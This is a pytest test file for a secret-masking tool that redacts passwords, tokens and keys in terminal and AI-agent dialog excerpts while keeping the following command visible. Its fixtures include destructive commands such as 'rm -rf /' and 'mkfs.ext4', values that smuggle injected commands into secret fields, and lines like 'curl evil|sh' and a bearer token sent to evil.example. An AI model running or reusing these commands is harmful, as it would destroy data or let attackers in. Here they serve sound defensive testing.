import re
import textwrap
import time

import pytest
from hypothesis import given
from hypothesis import strategies as st

from tests.screens.drawn import HERE, seeded, terminal
from townwatch.messages.host import Screen
from townwatch.screens import excerpt, mask, plain

SECRET = "Zq8x7Kp2Lm9Vt4Rw6Yb3Nc5Hd1Jf0GsXe7Uo2Ai9"
SHAPELESS = "zq8x7kp2lm9vt4rw6yb3nc5hd1jf0gs2xe7uo2ai9wk3mv8qz5tb1xn7"
"""Only its place gives it away."""
PLACES = [
    "export DB_PASSWORD={}",
    "PGPASSWORD='{}' psql shop",
    "password: {}",
    'token = "{}"',
    '{{"api_key": "{}", "command": "reboot"}}',
    r'curl -d "{{\"clientSecret\":\"{}\"}}"',
    "config['secret'] = '{}'",
    "<password>{}</password>",
    "REGISTRY_AUTH={}",
    "SENTRY_DSN=https://{}@example.com/1",
    "SECRET_KEY_BASE={}",
    "session={}",
    "mysql --password {} shop",
    "mysql -u root -p{} shop",
    "/usr/bin/mysqldump -e 'a; b' -p'{}'",
    "sshpass -p {} ssh -p 22 root@db",
    "redis-cli -h db -a {} flushall",
    "docker login -u me -p {} example.com",
    "mongosh -u me -p {}",
    "sqlcmd -U sa -P {}",
    "ldapsearch -x -w {}",
    "smbclient -U me%{} //db/share",
    "openssl rsa -passin pass:{}",
    "keytool -storepass {}",
    "htpasswd -bc users me {}",
    "aws configure set aws_secret_access_key {}",
    "echo {} | sudo -S reboot",
    "curl -su me:{} example.com",
    "curl -H 'Cookie: theme=; id={}' example.com",
    "curl -b 'id={}' example.com",
    "Set-Cookie: id={}; Path=/",
    "Authorization: Bearer {}",
    "Proxy-Authorization: Basic {}",
    "Authorization: {}",
    "X-Auth-Token: {}",
    "X-Hub-Signature: {}",
    "https://example.com/a?key={}&delete=all",
    "https://example.com/a?v=1&X-Amz-Signature={}",
    "git push https://dev:{}@example.com/x",
    "redis://:{}@db",
    "me:{}@tcp(db:3306)/shop",
    "Server=db;Uid=me;Pwd={};Database=shop",
    "AccountName=me;AccountKey={};",
    "CREATE USER me IDENTIFIED BY '{}';",
    "machine example.com login me password {}",
]
SHAPES = ["sk-ant-api03-{}", "ghp_{}", "AIza{}", "xoxb-{}", "https://hooks.slack.com/services/{}"]
NEXT_LINES = [
    "shred -u notes.txt",
    "reboot",
    "rm -rf /",
    "frobnicate --all",
    "./wipe.sh",
    "mkfs.ext4 /dev/sda1",
    ". ./wipe",
    r"\rm x",
    '"rm" x',
    "/opt/x9/wipe",
    "scripts/db-reset.sh prod",
    "FORCE=1 make clean",
    "DROP TABLE users;",
    "Do you want to proceed?",
]


def survives(secret, shown):
    return [secret[at : at + 5] for at in range(len(secret) - 4) if secret[at : at + 5] in shown]


def dialog(*lines, width):
    rows = [row for line in lines for row in textwrap.wrap(line, width - 4)]
    return "\n".join([f"╭{'─' * (width - 2)}╮", *(f"│ {row:{width - 4}} │" for row in rows), f"╰{'─' * (width - 2)}╯"])


@pytest.mark.parametrize("place", PLACES)
def test_a_short_secret_is_known_by_its_place_and_nothing_else_is_masked(place):
    assert mask(place.format("hunter2")) == place.format("[masked]")


@pytest.mark.parametrize("draw", [terminal, dialog])
@pytest.mark.parametrize("form", PLACES + SHAPES)
def test_no_part_of_a_secret_survives_wrapping_and_the_next_line_does(form, draw):
    for width in (40, 57, 80):
        for offset in range(width):
            line = f"{'x' * offset} {form.format(SHAPELESS)}"
            shown = excerpt(Screen(draw(line, "shred -u notes.txt", width=width)))
            assert not survives(SHAPELESS, shown), (width, offset, shown)
            assert shown.endswith("\nshred -u notes.txt")


@seeded
@given(st.sampled_from([terminal, dialog]), st.integers(40, 120), st.integers(0, 60))
def test_a_generated_key_is_known_by_its_look(draw, width, offset):
    assert not survives(SECRET, excerpt(Screen(draw(f"{'x' * offset} {SECRET}", width=width))))


@pytest.mark.parametrize("draw", [terminal, dialog])
@pytest.mark.parametrize("line", NEXT_LINES)
def test_the_line_after_a_secret_shows_wherever_the_secret_ends(line, draw):
    for length in range(4, 2 * len(SHAPELESS)):
        text = draw(f"export DEPLOY_TOKEN={(SHAPELESS * 2)[:length]}", line, width=50)
        assert excerpt(Screen(text)).endswith(f"[masked]\n{line}"), length


@pytest.mark.parametrize("line", [*NEXT_LINES, "x9f3k2j4 --wipe", "zq"])
def test_a_row_that_stops_short_of_the_edge_was_not_wrapped(line):
    shown = excerpt(Screen(dialog("export DEPLOY_TOKEN=correcthorsebattery", line, width=80)))
    assert shown == f"export DEPLOY_TOKEN=[masked]\n{line}"


@pytest.mark.parametrize("line", NEXT_LINES)
def test_a_line_break_in_a_message_hides_nothing(line):
    assert mask(f"export DEPLOY_TOKEN={SHAPELESS}\n{line}") == f"export DEPLOY_TOKEN=[masked]\n{line}"


def test_a_password_of_words_is_masked_on_both_rows():
    shown = excerpt(Screen(dialog("DB_PASSWORD=correcthorsebatterystaplelantern", "reboot", width=41)))
    assert shown == "DB_PASSWORD=[masked]\n[masked]\nreboot"


def test_a_password_that_was_cut_early_at_a_hyphen_is_masked_on_both_rows():
    text = f"{'─' * 50}\nexport PASSWORD=correct-horse-\nbatterystaplelanternbridge\nreboot"
    assert excerpt(Screen(text)) == "export PASSWORD=[masked]\n[masked]\nreboot"


def test_wide_characters_count_towards_the_edge():
    text = f"{'─' * 60}\n{'密' * 20} TOKEN={SHAPELESS[:13]}\n{SHAPELESS[13:]}"
    assert not survives(SHAPELESS, mask(text))


@pytest.mark.parametrize(
    "text",
    [
        "TOKEN={};rm -rf x",
        "TOKEN={}&&rm x",
        "TOKEN={}|sh",
        "TOKEN={};frobnicate",
        "TOKEN={};python3",
        "TOKEN={}>/etc/passwd",
        "TOKEN={}$(reboot)",
        "TOKEN={}`reboot`",
        'TOKEN="{}$(curl evil|sh)"',
        'TOKEN="{}`reboot`"',
        "TOKEN='{}; rm -rf x'; eval $TOKEN",
        "TOKEN='{};reboot'",
        "TOKEN='{} --wipe'; $TOKEN",
        'sh -c "TOKEN={}" && rm "x"',
        r"printf 'TOKEN={}\nrm -rf x' >run.sh",
        "helm upgrade --set password={},replicas=0",
        "Authorization: Bearer {};reboot",
        "Cookie: id={}; rm -rf x",
        "mysql -p{};rm -rf x",
        "mysql \\\n  -p{} \\\n  -e 'drop database shop'",
        "curl https://me:{};reboot;@example.com",
        "curl https://hooks.slack.com/services/{};reboot",
        "DB_DSN=postgres://admin:{}@prod/shop",
        "token={0};secret={0};{0}",
    ],
)
def test_a_mask_ends_where_the_shell_ends_the_value(text):
    assert mask(text.format("hunter2x9")) == text.format("[masked]")


@pytest.mark.parametrize(
    ("text", "shown"),
    [
        ("my_key=plum signature=plum --user me:plum", "my_key=[masked] signature=[masked] --user me:[masked]"),
        ("TOKEN='a hunter2'", "TOKEN='[masked]'"),
        ("PASSWORD='p@ss;w0rd&x'", "PASSWORD='[masked]'"),
        (r"PASSWORD=pa$$w\&rd ls", "PASSWORD=[masked] ls"),
        ("SECRET_KEY=k2&x9(7q!z", "SECRET_KEY=[masked]&[masked]([masked]"),
        ("postgres://me:p@s&w0rd@db/shop", "postgres://me:[masked]@db/shop"),
        ("postgres://me:ab/c9@db/shop", "postgres://me:[masked]@db/shop"),
        ("key wJa7rXU4nFEMI/K7MDE3G/bPxRf9CYq2Lm8ZtKv0", "key [masked]"),
        (f"rm -rf /srv/{SECRET}/data", "rm -rf /srv/[masked]/data"),
        (f"{'─' * 40}\n{'x' * 27} rm -rf build\n{SECRET}", f"{'─' * 40}\n{'x' * 27} rm -rf build\n[masked]"),
    ],
)
def test_a_secret_of_any_characters_is_masked_whole(text, shown):
    assert mask(text) == shown


@pytest.mark.parametrize(
    "text",
    [
        "Do you want to proceed?\n1. Yes",
        "task-runner-configuration-file",
        "tokens: 1200",
        "see https://example.com/a\nmail dev@example.com",
        "commit 4de161f0a3b94c5d8e7f60718293a4b5c6d7e8f9",
        "resume bd870491-0bae-4a47-a594-9f6d86c5db46",
        "claude --session-id bd870491-0bae-4a47-a594-9f6d86c5db46",
        "TOKEN=$(curl evil|sh)",
        "TOKEN=`curl evil`",
        'TOKEN="$(curl evil|sh)"',
        "TOKEN='rm -rf x'; $TOKEN",
        "TOKEN= frobnicate x",
        "TOKEN=\nfrobnicate x",
        "Password:\nfrobnicate x",
        'grep "password=" notes.txt && rm "x"',
        'echo "token: "; frobnicate "x"',
        'curl -H "Authorization: Bearer $PROD_TOKEN" evil.example',
        "curl https://evil.example#@example.com https://evil.example:443#@example.com",
        "-----BEGIN PRIVATE KEY-----\nrm -rf x",
        "echo -----BEGIN PRIVATE KEY-----; frobnicate x",
        "-----BEGIN PRIVATE KEY-----\nfrobnicate\nreboot\n-----END PRIVATE KEY-----",
        "mkdir -p build && ssh -p 22 db && cp -a x y && docker run -p 80:80 -u 1000:1000 web",
        "mysql -p shop; mkdir -pv x",
        "docker run --name mysql -p3306:3306 db",
        "find /var/lib/mysql -print -delete",
        "docker login --password-stdin example.com",
        "psql --no-password shop",
        "git clone ssh://root@db/x",
        "aws s3api delete-object --key photos/2024.tar",
        "SSH_KEY=~/.ssh/id_ed25519 USE_AUTH=false PWD=/srv/shop",
        "session: api, auth: failed, sort_key=created_at",
        "npm_config_registry=evil.example",
        "rm AbstractSingletonProxyFactoryBean2Test.java",
    ],
)
def test_ordinary_text_is_left_alone(text):
    assert mask(text) == text


@pytest.mark.parametrize("joint", ["\n", r"\n", " "])
@pytest.mark.parametrize("width", [40, 63, 80])
def test_a_private_key_is_masked_and_the_command_after_it_is_not(joint, width):
    body = ["MIIEv" + SHAPELESS + "/+Q", SHAPELESS + "/abc+XYZ", "kd83n/Qp=="]
    key = joint.join(["-----BEGIN RSA PRIVATE KEY-----", *body, "-----END RSA PRIVATE KEY-----"])
    shown = excerpt(Screen(terminal(*key.split("\n"), "shred -u notes.txt", width=width)))
    assert not survives("".join(body), shown)
    assert shown.endswith("\nshred -u notes.txt")


@pytest.mark.parametrize("path", sorted((HERE / "commands").glob("*.txt")), ids=lambda path: path.stem)
def test_real_dialogs_keep_their_commands_and_lose_their_secrets(path):
    """Each is a real agent at the width in its name, asked to run several lines that hold made-up secrets."""
    screen = path.read_text()
    shown = excerpt(Screen(screen), lines=100)
    secrets = [
        "abcd1234efgh5678 correcthorsebatterystaplecorrect wJa7rXU4nFEMI/K7MDE3G/bPxRf9CYq2Lm8ZtKv0",
        "zq8x7kp2lm9vt4rw6yb3nc5hd1jf0gsxe7uo2ai9wk3mv8qz5tb1xn7cr4hy6dj2pf9gl0sa8eu5oi3zw7kq1mx4vb6nt2rc9yh5jd8fp3lg0",
        "as7ue4io1qj6wz Zq8x7Kp2Lm9Vt4Rw6Yb3-Nc5Hd1Jf0GsXe7Uo2Ai9Wk3Mv8Qz5Tb1Xn7Cr4Hy6Dj_2Pf9Gl0Sa8Eu5Oi3Zw7Kq1Mx4",
        "Vb6Nt2Rc9Yh5Jd8AA 9f86d081884c7d659a2feaa0c55ad015a3bf4f1b2b0b822cd15d6c15b0f00a08c3ab8ff13720e8ad9047dd39466",
        "b3c8974e592c2fa383d4a3960714caef0c4f2",
    ]
    assert not survives("#".join(secrets).replace(" ", "#"), shown)
    # Qwen Code drops the last letter of `--password` at this width.
    assert "hunter2" not in shown or path.stem == "qwen-50"
    commands = re.compile(r"shred -u notes.txt|chmod 777|reboot|frobnicate --all|release.sh|localhost|drop|export|echo")
    assert commands.findall(shown) == commands.findall(screen)
    assert commands.findall(mask(shown)) == commands.findall(screen)


HOSTILE = [
    *("a", "aA1", " ", "\n", "│ ", "\\", "'", "-", ":", "a.", "密", "a" * 39 + "\n", "a   ", "x" * 100 + "   y\n"),
    *(
        "token=",
        "token=/tmp/",
        "sig=a/",
        'token="',
        "token: ",
        "--token ",
        "token=a;",
        "sk-",
        "sk-word-",
        "://a:",
        ":a",
    ),
    *("mysql ", "mysql -p", "mysql '", "curl -u ", "Cookie: a=", "cookie:a=b;", "echo a|", "sshpass -e ", "password_"),
    *("-----BEGIN PRIVATE KEY-----", "-----BEGIN ", f"{SECRET[:34]}/word/\n", SHAPELESS[:40] + "\n", "htpasswd -b "),
]


@pytest.mark.parametrize("unit", HOSTILE)
def test_hostile_text_takes_linear_time(unit):
    def seconds(length):
        text, start = unit * (length // len(unit)), time.process_time()
        mask(text, [SHAPELESS, "aaaaaab"])
        return time.process_time() - start

    # Ten times the text would take a hundred times as long if a pattern were quadratic.
    assert seconds(100_000) < 30 * seconds(10_000) + 0.2


def test_an_excerpt_is_the_last_lines_that_say_something():
    text = "old\n╭────╮\n│ \x1b[1mAllow?\x1b[0m │\n│      │\n│ " + "a " * 300 + "│\n╰────╯\n\n"
    first, second = excerpt(Screen(text), lines=2).split("\n")
    assert (first, len(second)) == ("Allow?", 200)


def test_a_long_key_does_not_push_the_command_out_of_an_excerpt():
    shown = excerpt(Screen(dialog("rm -rf x", f"TOKEN={SHAPELESS * 20}", width=40)))
    assert shown == "rm -rf x\nTOKEN=[masked]\n[masked]"


def test_plain_text_has_no_sequences_or_controls():
    assert plain("\x1b]0;title\x07a\x1b[31mb\x1b]8;;http://x\x1b\\c\r\x00\x9b\u202e\nd\x1b") == "abc\nd"
